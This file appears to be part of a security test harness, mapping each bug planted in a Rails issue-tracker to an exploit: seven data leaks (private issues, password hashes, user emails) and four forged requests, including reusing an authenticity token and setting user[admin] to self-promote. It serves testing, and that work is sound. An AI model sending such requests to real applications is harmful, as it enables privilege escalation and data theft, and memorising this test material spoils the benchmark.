"""How to exploit each mistake in initializers/planted_bugs.rb."""

from __future__ import annotations

from collections.abc import Callable
from typing import NamedTuple

from harness.crawler import Browser, Page


class Leak(NamedTuple):
    user: str  # who must not see the secret
    path: str
    secret: str  # a pattern
    table: str  # which holds it

    def prepare(self, browser: Browser) -> Callable[[], Page]:
        return lambda: browser.get(self.path)


class Forgery(NamedTuple):
    user: str  # who must not make the change
    path: str
    fields: dict[str, str]
    table: str
    row: int
    column: str

    def prepare(self, browser: Browser) -> Callable[[], Page]:
        """Fetch a forgery token, from a page that reads little, and return the request that is left to send."""
        token = browser.get("/my/password").form(["password"]).values["authenticity_token"]
        return lambda: browser.post(self.path, {**self.fields, "authenticity_token": token})


LEAKS = {
    "private_issue": Leak("dana", "/issues/2", "SALARIES", "issues"),
    "private_notes": Leak("rita", "/issues/1", "BANKRUPT", "journals"),
    "unscoped_news": Leak("olga", "/", "Merger has started", "news"),
    "open_wiki": Leak("dana", "/projects/merger/wiki", "NINETY", "projects"),
    "password_hash": Leak("olga", "/projects/handbook", "hash-[0-9a-f]{40}", "users"),
    "any_attachment": Leak("dana", "/attachments/download/2", "Made-up text", "attachments"),
    "open_user_list": Leak("olga", "/users", r"maya@example\.", "email_addresses"),
}
_PATCH = {"_method": "patch"}
FORGERIES = {
    "edit_any_note": Forgery("rita", "/journals/2", _PATCH | {"journal[notes]": "Forged."}, "journals", 2, "notes"),
    "claim_issue": Forgery("rita", "/issues/5", _PATCH | {"issue[author_id]": "9"}, "issues", 5, "author_id"),
    "move_category": Forgery(
        "dana", "/issue_categories/1", _PATCH | {"issue_category[project_id]": "1"}, "issue_categories", 1, "project_id"
    ),
    "self_promotion": Forgery("omar", "/my/account", {"_method": "put", "user[admin]": "1"}, "users", 12, "admin"),
}
BUGS = (*LEAKS, *FORGERIES)
